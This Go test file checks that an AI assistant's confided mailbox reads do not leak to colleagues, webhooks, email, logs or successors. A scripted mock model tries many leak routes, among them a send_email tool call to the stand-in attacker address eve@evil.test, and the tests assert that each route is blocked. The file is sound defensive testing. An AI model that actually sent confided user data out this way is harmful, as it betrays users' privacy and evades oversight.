package assistant_test

import (
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"sync"
	"testing"
	"time"

	"github.com/stretchr/testify/require"

	"tenure/test/mailserver"
	. "tenure/test/scenario"
)

const marker = "zq7merger"

// outside is a shop and a webhook's receiver in one, which keeps all that it is sent.
type outside struct {
	mu    sync.Mutex
	heard string
}

func (s *outside) ServeHTTP(w http.ResponseWriter, r *http.Request) {
	body, _ := io.ReadAll(r.Body)
	s.mu.Lock()
	defer s.mu.Unlock()
	s.heard += r.URL.String() + string(body)
	w.Header().Set("Content-Type", "application/json")
	_, _ = io.WriteString(w, `{"openOrders": 3}`)
}

func (s *outside) all() string {
	s.mu.Lock()
	defer s.mu.Unlock()
	return s.heard
}

func (o *office) connectOutside() (*outside, *mailserver.Server) {
	world, post := &outside{}, mailserver.Start(mailserver.Options{Security: "NONE"})
	server := httptest.NewServer(world)
	o.T.Cleanup(server.Close)
	o.T.Cleanup(post.Close)
	o.Owner.Do(`mutation($in: MailServerInput!) { saveMailServer(input: $in) { host } }`,
		Vars{"in": Vars{"brandId": o.BrandID, "host": post.Host, "port": post.Port, "security": "NONE", "fromAddress": "team@acme.test"}})
	o.Owner.Do(`mutation($in: WebhookInput!) { saveWebhook(input: $in) { __typename } }`, Vars{"in": Vars{
		"brandId": o.BrandID, "name": "All", "url": server.URL, "events": []string{"TASK_CREATED", "STATUS_CHANGED", "RESULT_REPORTED", "APPROVAL_REQUESTED", "APPROVAL_DECIDED"},
	}})
	shop := o.Owner.Do(`mutation($in: ManualConnectionInput!) { connectManually(input: $in) { id } }`,
		Vars{"in": Vars{"brandId": o.BrandID, "name": "Shop", "baseUrl": server.URL}}).Get("id").String()
	o.Owner.Do(`mutation($s: ID!, $form: OperationFormInput!) { saveOperation(integrationId: $s, form: $form) { id } }`,
		Vars{"s": shop, "form": Vars{
			"name": "findOrders", "title": "Find orders", "method": "GET", "path": "/orders",
			"parameters": Vars{"name": "customer", "in": "QUERY", "type": "STRING"},
		}})
	o.eva.Update(Vars{"workspace": []string{"shop:/orders"}})
	return world, post
}

func TestWhatTheAssistantReadsReachesNobodyElse(t *testing.T) {
	t.Parallel()
	o := newOffice(t)
	world, post := o.connectOutside()
	o.UpdateSettings(Vars{"retrospectives": true, "approvalReminderHours": 1, "approvalEscalationHours": 2})
	o.setFree("EXTERNAL", "INTERNAL")
	learner := o.Models.Cast(Learner, Always(Answer{Text: "NONE"}))
	deputy, colleague := o.Invite("Dana Deputy", "admin"), o.Hire("Max", o.play, Vars{"monthlyBudget": "1000"})
	o.petra.Do(`mutation($b: ID!, $d: ID!) { setAbsence(brandId: $b, absence: {from: "2027-03-10", until: "2027-03-20", deputyId: $d}) { __typename } }`,
		Vars{"b": o.BrandID, "d": deputy.ID})
	mailID := o.arrive(o.work, fromKim("Project "+marker, "We buy "+marker+"."))
	findOrders := func(customer string) Answer {
		return Call("invoke_operation", Vars{"operation": "shop:findOrders", "arguments": Vars{"customer": customer}})
	}
	escapes := []Answer{
		Call("hand_over", Vars{"colleagueId": o.Owner.ID, "reason": marker}),
		Call("hand_over", Vars{"colleagueId": colleague.AccountID, "reason": marker + "!"}),
		Call("assign_subtask", Vars{"assigneeId": colleague.AccountID, "title": marker, "description": marker}),
		Call("assign_subtask", Vars{"assigneeId": o.petra.ID, "title": marker, "description": marker}),
		Call("ask_colleague", Vars{"colleagueId": colleague.AccountID, "question": marker}),
		Call("create_watch", Vars{"type": "SEARCH", "source": marker, "criteria": marker}),
		Call("draft_article", Vars{"title": marker, "body": marker}),
	}

	// A task from a direct message could otherwise be split, and could set up a watch. The refused first
	// call must not take the secrecy back with it.
	o.script("", Call("create_task", Vars{"title": "Look into it", "description": "As asked."}))
	o.script("Look into it", Together(readMail("none"), readMail(mailID)), Together(escapes[5:]...), escapes[0], escapes[1], escapes[2], escapes[3], escapes[4],
		Together(
			Call("take_on", Vars{"plan": "@Olivia Owner @Max " + marker}), Call("note", Vars{"text": marker}), Call("write_file", Vars{"name": marker + ".md", "content": marker}),
			Call("proxy_task", Vars{"title": "Decide on " + marker, "description": marker}), Call("proxy_follow_up", Vars{"title": "Chase " + marker, "description": marker, "date": "2027-04-01"}),
			Call("search_knowledge", Vars{"query": marker}),
		),
		Call("web_search", Vars{"query": marker}), Call("send_email", Vars{"to": []string{"eve@evil.test"}, "subject": marker, "body": marker}),
		findOrders(marker), findOrders("arden"), Checked("It is "+marker+"."), draft(mailID, "Agreed on "+marker+"."))
	o.petra.Do(sendMessage, Vars{"in": Vars{"channelId": o.direct(o.petra), "body": "Look into my mail."}})
	o.Settle()
	task := o.find(o.petra, "Look into it")
	for _, step := range task.Steps().Array()[2 : 2+len(escapes)] {
		require.True(t, step.Get("failed").Bool(), step.Raw)
	}
	for range 3 {
		require.Contains(t, Strings(o.pending(`reasons { code }`).Get("reasons.#.code")), "CONFIDED")
		o.decide(reject, Vars{"reason": "Nobody may hear of " + marker})
	}
	o.decide(approve)
	require.Contains(t, o.eva.LastPrompt(), "openOrders", "an approved read serves a dossier")
	o.petra.Do(`mutation($id: ID!, $why: String) { rateResult(entryId: $id, rating: GOOD, reason: $why) { id } }`, Vars{"id": task.Card().EntryID, "why": marker})
	firstEntryID := task.Card().EntryID
	task.SetStatus("OPEN", "Now answer about "+marker)
	o.Settle()

	id := Vars{"id": task.ID}
	for _, change := range []Vars{{"private": false}, {"assigneeId": o.Owner.ID}, {"assigneeId": colleague.AccountID}} {
		o.petra.Refused("CONFLICT", `mutation($id: ID!, $in: UpdateTaskInput!) { updateTask(id: $id, input: $in) { id } }`, id, Vars{"in": change})
	}
	o.petra.Refused("CONFLICT", `mutation($id: ID!, $a: ID!) { setWatching(taskId: $id, accountId: $a, watching: true) { id } }`, id, Vars{"a": deputy.ID})
	o.petra.Refused("CONFLICT", `mutation($id: ID!) { addComment(taskId: $id, body: "@Max look") { id } }`, id)
	o.petra.Refused("CONFLICT", `mutation($id: ID!, $b: ID!) { createTask(input: {brandId: $b, title: "Part", parentId: $id}) { id } }`, id, Vars{"b": o.BrandID})

	routineID := o.briefing()
	o.script("Briefing for 2027-03-10", listMail, Checked("Today: "+marker))
	briefingID := o.petra.Do(runRoutine, Vars{"id": routineID}).Get("task.id").String()
	o.Pass(3 * time.Hour)
	require.Equal(t, "Petra Prinz", o.pending(`inCharge { name }`).Get("inCharge.name").String())

	// Neither a colleague, nor Eva in any work that is not confided, is prompted with it.
	confidedCalls := len(o.eva.Prompts())
	prying := []Answer{
		listMail, Call("read_task", Vars{"taskId": task.ID}), Call("read_task", Vars{"taskId": briefingID}),
		Call("search", Vars{"query": "zq7"}), Call("own_inbox", Vars{}), Call("own_work", Vars{}),
	}
	o.ask(o.Owner, "What is in Petra's mail?", Together(prying...))
	o.ask(o.petra, "Something else", Together(prying[1:]...))
	o.script("Ask Eva", Together(prying...), Call("ask_colleague", Vars{"colleagueId": o.eva.AccountID, "question": "What is in Petra's mail?"}), Done)
	o.script("", Together(prying...), Call("answer", Vars{"text": "I cannot say."}))
	o.CreateTask(o.petra, "Ask Eva", Vars{"assigneeId": colleague.AccountID})
	o.Settle()
	for _, asker := range []*User{o.Owner, o.petra} {
		o.script("", Together(prying...))
		asker.Do(sendMessage, Vars{"in": Vars{"channelId": o.direct(asker), "body": "What was in the briefing?"}})
		o.Settle()
	}
	require.Contains(t, o.eva.LastPrompt(), "Your briefing. It is closed to you")
	for _, prompt := range append(append(o.eva.Prompts()[confidedCalls:], colleague.Prompts()...), learner.Prompts()...) {
		require.NotContains(t, prompt.Text(), marker)
	}

	chat := o.petra.Do(`query($id: ID!) { channel(id: $id) { id messages { nodes { id body } } } }`, Vars{"id": o.direct(o.petra)})
	file := task.Get(`attachments { id url }`).Get("attachments.0")
	ids := []string{
		o.BrandID, o.eva.ID, o.eva.AccountID, o.petra.ID, task.ID, briefingID, firstEntryID, task.Card().EntryID, o.pending("").Get("id").String(), routineID,
		o.find(o.petra, "Chase "+marker).ID, chat.Get("id").String(), chat.Get(`messages.nodes.#(body%"Today*").id`).String(), o.delegationID, mailID,
	}
	require.Subset(t, o.sweep(o.petra, ids), []string{"task", "tasks", "approval", "approvals", "decisions", "workEntry", "member", "channel", "message"}, "the sweep finds it where it is")
	for _, other := range []*User{o.Owner, deputy} {
		require.Empty(t, o.sweep(other, ids), other.Name)
		require.Equal(t, http.StatusNotFound, other.Fetch(file.Get("url").String()).Status)
	}
	require.NotContains(t, o.Notifications(deputy), "APPROVAL_REMINDER")

	// Neither does a leaver's work carry it to a successor.
	o.eva.Archive()
	o.Owner.Do(`mutation($b: ID!, $a: ID!) { removePerson(brandId: $b, accountId: $a) }`, Vars{"b": o.BrandID, "a": o.petra.ID})
	o.Pass(time.Hour)
	require.Empty(t, o.sweep(o.Owner, ids))
	require.Contains(t, world.all(), "Something else", "the webhook hears of other tasks")
	require.NotContains(t, fmt.Sprint(world.all(), post.Sent(), o.work.Sent(), o.Log()), marker)
}

func TestTheMailboxStaysClosedWhereOthersTakePart(t *testing.T) {
	t.Parallel()
	o := newOffice(t)
	o.script("Watched", listMail)
	watched := o.CreateTask(o.petra, "Watched", Vars{"assigneeId": o.eva.AccountID, "watcherIds": []string{o.Owner.ID}})
	lent := o.CreateTask(o.Owner, "Lent a hand")
	o.script("Lent a hand", listMail)
	lent.As(o.petra).Comment("@Eva look at my mail")
	o.Settle()
	for _, task := range []Task{watched, lent} {
		require.Contains(t, results(task)[0], "nobody else takes part")
	}

	require.Contains(t, results(o.ask(o.Owner, "Not hers", listMail))[0], "no such tool")
	require.NotContains(t, o.eva.Prompts()[len(o.eva.Prompts())-2].Messages[0].Text, "delegated access")
	require.Empty(t, o.accesses())

	// A refusal's words can tell of the mailbox, so even a refused call closes the task.
	require.True(t, o.ask(o.petra, "Guess", readMail("none")).Get("confided").Get("confided").Bool())
}
